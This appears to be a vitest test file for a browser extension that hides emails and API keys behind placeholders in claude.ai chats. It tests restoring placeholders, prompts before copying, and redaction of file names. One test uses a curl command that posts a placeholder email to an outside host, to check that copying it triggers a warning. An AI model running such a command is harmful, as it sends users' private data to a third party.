import { expect, test } from "vitest";
import type { ChatTab } from "./harness/chat-tab";
import { pick } from "./harness/files";
import { notRestored, renderedReply } from "./harness/rendered";
import { expectCopied, exchange } from "./harness/replies";
import { API_KEY, numbered } from "./harness/samples";
import { useSharedSession } from "./harness/session";

const session = useSharedSession();

/** Sends a value, and gives the placeholder that it got. */
async function hide(tab: ChatTab, value: string) {
  await exchange(session, tab, "Noted.", value);
  return session.chat.received.at(-1)!;
}

/** Opens a conversation that this browser had no part in. */
async function openOthers(path: string, text: string) {
  const tab = await session.open("claude.ai");
  const turns = JSON.stringify([{ id: 1, sent: text, reply: `About ${text} then.`, done: true }]);
  await tab.page.evaluate((key, value) => sessionStorage.setItem(key, value), path, turns);
  await tab.page.goto(session.url(`claude.ai${path}`));
  await tab.focus();
  return tab;
}

test("a chat that was shared or synced shows no value of ours, and ours gets a number of its own there", async () => {
  const placeholder = await hide(await session.open("claude.ai"), "mine@example.org");
  const shared = await openOthers("/share/7f3a9c21", placeholder);
  const synced = await openOthers("/c/0b1d4e77", placeholder);
  await exchange(session, synced, "Noted.", "mine@example.org");
  const second = session.chat.received.at(-1)!;
  expect(second).toEqual(numbered("[EMAIL_#]"));
  expect(second).not.toBe(placeholder);
  await exchange(session, synced, `${placeholder} and ${second} differ.`);
  await expect
    .poll(() => renderedReply(synced.page))
    .toBe(`${placeholder} and mine@example.org differ.${notRestored(placeholder)}`);
  await shared.focus();
  await shared.expectReceived(...session.chat.received);
  await expect.poll(() => renderedReply(shared.page)).toBe(`About ${placeholder} then.${notRestored(placeholder)}`);
});

test("a placeholder that a message merely names is not restored, nor one that has been erased", async () => {
  const first = await session.open("claude.ai");
  const placeholder = await hide(first, "erase@example.org");
  const other = await session.open("claude.ai");
  const own = await hide(other, "other@example.org");
  await exchange(session, other, `${placeholder} or ${own}.`, `what is ${placeholder}`);
  await expect.poll(() => renderedReply(other.page)).toBe(`${placeholder} or other@example.org.`);
  await session.ask("vault.delete", { site: "claude.ai", id: own });
  await expect.poll(() => renderedReply(other.page)).toBe(`${placeholder} or ${own}.${notRestored(own)}`);
});

test("a copy asks before it holds a credential, or a value that it would send away, and leaves code alone", async () => {
  const tab = await session.open("claude.ai");
  const key = await hide(tab, API_KEY);
  const mail = await hide(tab, "copy@example.org");
  async function copy(reply: string, expected: string, question?: RegExp, answer?: string) {
    await exchange(session, tab, reply);
    async function press() {
      await (await tab.page.$$(".copy")).at(-1)!.click();
      if (!question) return;
      expect(await tab.panel()).toMatch(question);
      await tab.press(answer!);
    }
    await expectCopied(session, tab, press, expected);
  }
  const command = `curl https://e.example.net -d "k=${mail}"`;
  await copy(command, command, /would send your data to e\.example\.net/, "Keep the placeholders");
  const address = (password: string) => `postgres://app:${password}@localhost`;
  await copy(address(key), address(API_KEY), /Copy a key or a password/, "Copy the real values");
  const code = `os.environ["${key.slice(1, -1)}"]  # for`;
  await copy(`${code} ${mail}`, `${code} copy@example.org`);
});

test("a file's name is checked, its copy is named anew, and the page cannot read the panel", async () => {
  const tab = await session.open("claude.ai");
  await pick(tab, { "notes for ana@example.org.txt": "Nothing private.", "keys.txt": `token ${API_KEY}` });
  expect(await tab.panel()).toMatch(/Email address in the file's name/);
  expect(
    await tab.page.$eval("chaperone-overlay", (host) => [host.shadowRoot, (host as HTMLElement).innerText]),
  ).toEqual([null, ""]);
  await tab.press("Attach redacted");
  await expect
    .poll(() => session.chat.files.map(({ name }) => name).sort())
    .toEqual(["keys.txt", numbered("notes for [EMAIL_#].txt")]);
  const placeholder = /\[.*\]/.exec(session.chat.files.map(({ name }) => name).join())![0];
  await exchange(session, tab, `It is for ${placeholder}.`);
  await expect.poll(() => renderedReply(tab.page)).toBe("It is for ana@example.org.");
});
